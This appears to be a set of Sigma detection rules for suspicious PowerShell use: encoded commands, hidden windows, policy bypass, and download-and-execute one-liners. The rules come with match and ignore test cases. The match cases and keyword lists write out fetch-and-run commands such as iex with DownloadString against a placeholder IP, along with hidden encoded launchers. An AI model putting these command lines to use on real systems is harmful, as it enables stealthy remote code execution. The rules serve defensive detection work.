title: PowerShell started with an encoded command
id: 1c80febd-7317-4216-b8dc-3ebb4448a0ad
description: Base64 hides the command from a casual reader. Most attack frameworks launch their agents this way.
author: Lymer
tags: [attack.execution, attack.t1059.001, attack.t1027.010]
logsource: {product: windows, category: process_creation}
detection:
  program:
    - Image|endswith: ['\powershell.exe', '\pwsh.exe']
    - OriginalFileName: ['powershell.exe', 'pwsh.dll']
  selection:
    CommandLine|contains|windash: ' -e'
  encoded:
    CommandLine|re|i: '\s[-/]e[ncodema]*\s+["'']?[a-z0-9+/]{16}'
  condition: program and selection and encoded
falsepositives:
  - Management agents that pass scripts this way.
level: medium
cases:
  match:
    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
      CommandLine: 'powershell -enc RwBlAHQALQBEAGEAdABlAA=='
  ignore:
    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
      CommandLine: 'powershell -ExecutionPolicy RemoteSigned -File report.ps1'
---
title: Hidden PowerShell started with an encoded command
id: d760c51a-99a6-4c78-a4ae-22d2d20b0d69
description: The command is both encoded and run without a window, the usual shape of an implant's launcher.
author: Lymer
tags: [attack.execution, attack.t1059.001, attack.t1564.003]
logsource: {product: windows, category: process_creation}
detection:
  program:
    - Image|endswith: ['\powershell.exe', '\pwsh.exe']
    - OriginalFileName: ['powershell.exe', 'pwsh.dll']
  hidden:
    CommandLine|contains|windash:
      - ' -w 1 '
      - ' -w h'
      - ' -win h'
      - ' -window h'
      - ' -windowstyle h'
      - ' -windowstyle 1 '
  encoded:
    CommandLine|re|i: '\s[-/]e[ncodema]*\s+["'']?[a-z0-9+/]{100}'
  condition: program and hidden and encoded
level: high
cases:
  match:
    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
      CommandLine: 'powershell -nop -w 1 -enc VwByAGkAdABlAC0ASABvAHMAdAAgACcAYQBuACAAZQB4AGEAbQBwAGwAZQAgAG8AZgAgAGEAIABsAG8AbgBnACAAYwBvAG0AbQBhAG4AZAAnAA=='
  ignore:
    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
      CommandLine: 'powershell -WindowStyle Hidden -File C:\Scripts\sync.ps1'
---
title: PowerShell engine started with an encoded command
id: 0f065a07-c7c9-4868-97ba-be9eb2982c82
description: The classic PowerShell log, which is on by default, shows a host whose command was given as Base64.
author: Lymer
tags: [attack.execution, attack.t1059.001, attack.t1027.010]
logsource: {product: windows, category: ps_classic_start}
detection:
  selection:
    Data|contains|windash: ' -e'
    Data|re|i: '\s[-/]e[ncodema]*\s+["'']?[a-z0-9+/]{40}'
  condition: selection
falsepositives:
  - Management agents that pass scripts this way.
level: medium
cases:
  match:
    - {Data: 'HostApplication=powershell -enc VwByAGkAdABlAC0ASABvAHMAdAAgACcAYQBuACAAZQB4AGEAbQBwAGwAZQAnAA=='}
  ignore:
    - {Data: 'HostApplication=powershell -ExecutionPolicy Bypass -File a.ps1'}
---
title: PowerShell command downloads and runs code
id: 3b5ec5c0-1300-4768-9c23-88382d4e263d
description: Code is fetched and executed in memory in one line, leaving no file for antivirus to scan.
author: Lymer
tags: [attack.execution, attack.t1059.001, attack.t1105]
logsource: {product: windows, category: process_creation}
detection:
  fetch:
    CommandLine|contains:
      - 'DownloadString'
      - 'DownloadData'
      - 'Invoke-WebRequest'
      - 'Invoke-RestMethod'
      - 'iwr '
      - 'irm '
      - 'Net.WebClient'
      - 'XmlHttp'
  run:
    CommandLine|contains: ['Invoke-Expression', 'iex ', 'iex(', '|iex', '| iex', ';iex', ']::Load(']
  condition: fetch and run
falsepositives:
  - One-line installers of developer tools.
level: high
cases:
  match:
    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
      CommandLine: 'powershell -c "iex (New-Object Net.WebClient).DownloadString(''http://203.0.113.9/a'')"'
  ignore:
    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
      CommandLine: 'powershell -c "Invoke-RestMethod https://status.example/health"'
---
title: PowerShell engine started to download and run code
id: 47135c7f-7970-427d-82a6-c40ee6d2246d
description: >-
  The classic PowerShell log, which is on by default, shows a host whose command fetches or decodes code and runs it.
author: Lymer
tags: [attack.execution, attack.t1059.001, attack.t1105]
logsource: {product: windows, category: ps_classic_start}
detection:
  fetch:
    Data|contains: ['DownloadString', 'DownloadData', 'Invoke-WebRequest', 'iwr ', 'irm ', 'FromBase64String']
  run:
    Data|contains: ['Invoke-Expression', 'iex ', 'iex(', '|iex', '| iex', 'scriptblock]::create']
  condition: fetch and run
falsepositives:
  - One-line installers of developer tools.
level: high
cases:
  match:
    - {Data: 'HostApplication=powershell iex (iwr http://203.0.113.9/a)'}
  ignore:
    - {Data: 'HostApplication=powershell iwr https://status.example/health'}
---
title: PowerShell script downloads and runs code
id: d2dd074d-c73d-4c09-9fa5-008de380f0ea
description: The script fetches content from the network and evaluates text as code.
author: Lymer
tags: [attack.execution, attack.t1059.001, attack.t1105]
logsource: {product: windows, category: ps_script}
detection:
  fetch:
    ScriptBlockText|contains:
      - '.DownloadString('
      - '.DownloadData('
      - '(iwr '
      - '(irm '
      - '(Invoke-WebRequest '
      - '(Invoke-RestMethod '
  run:
    ScriptBlockText|contains: ['Invoke-Expression', 'iex ', 'iex(', '|iex', '| iex']
  condition: fetch and run
falsepositives:
  - Installers of developer tools.
level: medium
cases:
  match:
    - {ScriptBlockText: 'IEX (New-Object Net.WebClient).DownloadString(''http://203.0.113.9/a'')'}
  ignore:
    - {ScriptBlockText: '$page = (New-Object Net.WebClient).DownloadString(''https://status.example'')'}
---
title: PowerShell command runs decoded or stored code
id: 09198ab2-db93-4ec2-87aa-c2ca90802327
description: The command decodes a payload, or reads one from the registry or the environment, and runs it in memory.
author: Lymer
tags: [attack.execution, attack.t1059.001, attack.t1140]
logsource: {product: windows, category: process_creation}
detection:
  program:
    - Image|endswith: ['\powershell.exe', '\pwsh.exe', '\cmd.exe']
    - OriginalFileName: ['powershell.exe', 'pwsh.dll', 'cmd.exe']
  source:
    CommandLine|contains:
      - 'FromBase64String'
      - 'GzipStream'
      - 'DeflateStream'
      - '-bxor'
      - '(gp '
      - 'Get-ItemProperty'
      - 'iex $env:'
      - '.GetValue('
  run:
    CommandLine|contains: ['Invoke-Expression', 'iex ', 'iex(', '|iex', '| iex', 'scriptblock]::create', ']::Load(']
  condition: program and source and run
level: high
cases:
  match:
    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
      CommandLine: 'powershell -c "iex ([Text.Encoding]::ASCII.GetString([Convert]::FromBase64String((gp HKCU:\Software\A).b)))"'
  ignore:
    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
      CommandLine: 'powershell -c "[Convert]::FromBase64String($cert)"'
---
title: PowerShell started hidden or with its safeguards off
id: f9d47362-65cc-4319-806a-b93c82606ee5
description: A hidden window or a bypassed execution policy is common in automation, and nearly universal in attacks.
author: Lymer
tags: [attack.execution, attack.t1059.001]
logsource: {product: windows, category: process_creation}
detection:
  program:
    - Image|endswith: ['\powershell.exe', '\pwsh.exe']
    - OriginalFileName: ['powershell.exe', 'pwsh.dll']
  selection:
    CommandLine|contains|windash:
      - ' -w 1 '
      - ' -w h'
      - ' -win h'
      - ' -windowstyle h'
      - ' -ep bypass'
      - ' -exec bypass'
      - ' -executionpolicy bypass'
      - ' -nop '
  filter_servicing:
    - ParentImage: ['C:\Windows\System32\CompatTelRunner.exe', 'C:\Windows\CCM\CcmExec.exe']
    - ParentImage|startswith: ['C:\Program Files\', 'C:\Program Files (x86)\']
  condition: program and selection and not filter_servicing
falsepositives:
  - Logon scripts and installers.
level: low
cases:
  match:
    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
      CommandLine: 'powershell -ep bypass -File C:\Users\Public\a.ps1'
  ignore:
    - Image: 'C:\Windows\System32\WindowsPowerShell\v1.0\powershell.exe'
      CommandLine: 'powershell -File C:\Scripts\report.ps1'
